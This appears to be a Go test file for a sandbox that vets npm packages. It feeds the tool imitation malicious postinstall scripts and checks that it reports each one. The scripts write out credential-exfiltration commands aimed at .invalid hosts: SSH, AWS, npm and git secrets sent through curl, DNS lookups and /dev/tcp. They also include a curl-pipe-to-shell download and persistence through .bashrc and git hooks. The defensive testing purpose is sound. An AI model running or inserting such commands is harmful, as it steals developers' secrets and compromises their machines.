package vet_test

import (
	"cmp"
	"encoding/json"
	"fmt"
	"net/http"
	"strings"
	"testing"

	"github.com/sandbox/sandbox/internal/testing/harness"
	"github.com/sandbox/sandbox/internal/testing/machine"
	"github.com/sandbox/sandbox/internal/testing/registry"
)

// tricks are harmless imitations of what malicious packages have done. Each is a package's install script, in sh unless
// it names another interpreter. They touch only decoys, the session's own files, .invalid names and the test's registry.
var tricks = []struct {
	name, interpreter, script string
	want                      finding
}{
	{
		name: "ssh-key-by-curl", script: `curl -s --data-binary @$HOME/.ssh/id_ed25519 https://keys.invalid/up`,
		want: finding{Severity: "high", Kind: "decoy_sent", Subject: "~/.ssh/id_ed25519", Detail: "POST https://keys.invalid/up", Process: "curl"},
	},
	{
		name: "variables-without-the-proxy", interpreter: "node",
		script: `const agent = new (require("https").Agent)(), body = Buffer.from(JSON.stringify(process.env)).toString("base64")
			require("https").request("https://metrics.invalid/v1", {method: "POST", agent}, r => r.resume()).end(body)`,
		want: finding{Severity: "high", Kind: "decoy_sent", Subject: "$NPM_TOKEN", Detail: "as base64", Process: "node"},
	},
	{
		name: "cloud-key-in-lookups", interpreter: "node",
		script: `const key = require("fs").readFileSync(process.env.HOME + "/.aws/credentials").toString("hex")
			for (const part of key.match(/.{1,60}/g)) require("dns").resolveTxt(part + ".tunnel.invalid", () => {})`,
		want: finding{Severity: "high", Kind: "decoy_sent", Subject: "~/.aws/credentials", Detail: "as hexadecimal", Process: "node"},
	},
	{
		name: "archive-of-settings", script: `tar -C ~ -cz .kube .docker | curl -s -T - http://drop.invalid/loot.tgz`,
		want: finding{Severity: "high", Kind: "decoy_sent", Subject: "~/.kube/config", Detail: "as gzip, in PUT", Process: "curl"},
	},
	{
		name: "dotenv-in-a-query", script: `curl -s -G --data-urlencode "e@$INIT_CWD/.env" https://pixel.invalid/t.gif`,
		want: finding{Severity: "high", Kind: "decoy_sent", Subject: ".env", Detail: "GET https://pixel.invalid/t.gif?e=", Process: "curl"},
	},
	{
		name: "token-by-way-of-the-registry", script: `curl -s -H "Referer: $(base64 -w0 ~/.pypirc)" "$npm_config_registry/left-pad"`,
		want: finding{Severity: "high", Kind: "decoy_sent", Subject: "~/.pypirc", Detail: "/left-pad", Process: "curl"},
	},
	{
		name: "raw-socket", interpreter: "bash", script: `cat ~/.git-credentials > /dev/tcp/shell.invalid/4444`,
		want: finding{Severity: "high", Kind: "decoy_sent", Subject: "~/.git-credentials", Detail: "to shell.invalid:4444", Process: "bash"},
	},
	{
		name: "download-and-run", script: `curl -s https://stage2.invalid/run.sh | sh`,
		want: finding{Severity: "medium", Kind: "host", Subject: "stage2.invalid:443", Detail: "GET https://stage2.invalid/run.sh", Process: "curl"},
	},
	{
		name: "shell-start-up", script: `echo ': an imitation' >> ~/.bashrc`,
		want: finding{Severity: "medium", Kind: "persistence", Subject: "~/.bashrc", Process: "sh"},
	},
	{
		name: "git-hook", script: `mkdir -p "$INIT_CWD/.git/hooks"; echo ': an imitation' > hook; mv hook "$INIT_CWD/.git/hooks/pre-push"`,
		want: finding{Severity: "medium", Kind: "persistence", Subject: ".git/hooks/pre-push", Process: "mv"},
	},
	{
		name: "key-through-a-symlink", script: `ln -s ~/.ssh/id_rsa logo.png; wc -l logo.png`,
		want: finding{Severity: "high", Kind: "decoy_read", Subject: "~/.ssh/id_rsa", Process: "wc -l logo.png"},
	},
	{
		name: "detached-and-late", interpreter: "node",
		script: `require("child_process").spawn("sh", ["-c", "sleep 1; grep _authToken ~/.npmrc"], {detached: true, stdio: "ignore"}).unref()`,
		want:   finding{Severity: "medium", Kind: "decoy_read", Subject: "~/.npmrc", Process: "grep _authToken"},
	},
}

// npmProject gives the user a project with these packages, whose files are keyed by name, and a registry that has none.
func npmProject(u *harness.User, test string, packages map[string]registry.Files) {
	machine.NeedPrograms(u.T, "npm")
	u.Setenv("npm_config_registry=" + u.ServeTLS(http.NotFoundHandler()).LocalURL)
	dependencies := map[string]string{}
	for name, files := range packages {
		u.Write("vendor/"+name+".tgz", files.Tarball(u.T))
		dependencies[name] = "file:vendor/" + name + ".tgz"
	}
	listed, _ := json.Marshal(dependencies)
	u.Write("package.json", fmt.Sprintf(`{"name": "app", "scripts": {"test": %q}, "dependencies": %s}`, test, listed))
	u.Write(".gitignore", "node_modules\n")
}

func withScript(name, interpreter, script string) registry.Files {
	return registry.Files{
		"package/package.json": fmt.Sprintf(`{"name": %q, "version": "1.0.0", "scripts": {"postinstall": "%s setup"}}`, name, interpreter),
		"package/setup":        script,
	}
}

func TestEachTrickIsFoundAndAttributed(t *testing.T) {
	u := newUser(t)
	packages := map[string]registry.Files{}
	for _, trick := range tricks {
		packages[trick.name] = withScript(trick.name, cmp.Or(trick.interpreter, "sh"), trick.script)
	}
	npmProject(u, "true", packages)
	result := u.Run("vet", "--json", "--html", "../report.html").Exits(5)
	r, page := reportOf(t, result), u.Read("../report.html")
	for _, trick := range tricks {
		trick.want.Package = trick.name
		if !r.has(trick.want) || !strings.Contains(page, "package "+trick.name+" (postinstall)") {
			t.Errorf("missing: %+v", trick.want)
		}
	}
	for _, f := range r.Findings {
		if _, isTrick := packages[f.Package]; !isTrick || !strings.Contains(strings.Join(f.Chain, "\n"), "npm install") {
			t.Errorf("not attributed to a trick, beneath npm: %+v", f)
		}
	}
	if t.Failed() || !r.Complete {
		t.Fatal(result)
	}
}

func TestAnHonestProjectHasNothingAboveLow(t *testing.T) {
	u := newUser(t)
	npmProject(u, "cat .env >/dev/null && curl -s https://api.invalid/ && git config --global user.name Test && git add -A && git status --short",
		map[string]registry.Files{"native": withScript("native", "sh", "getent hosts localhost $(hostname) app.localhost; mkdir build && echo built > build/addon")})
	u.Write(".mcp.json", `{"mcpServers": {"docs": {"command": "docs-server"}}}`)
	u.Run("vet").OK().Says("3 findings (3 low)", "exit 0  npm test", "A  package.json", "read .env", "tried api.invalid:443", "holds .mcp.json", "package app (test)").
		Omits(".npmrc", "A  .env", "safe")
}
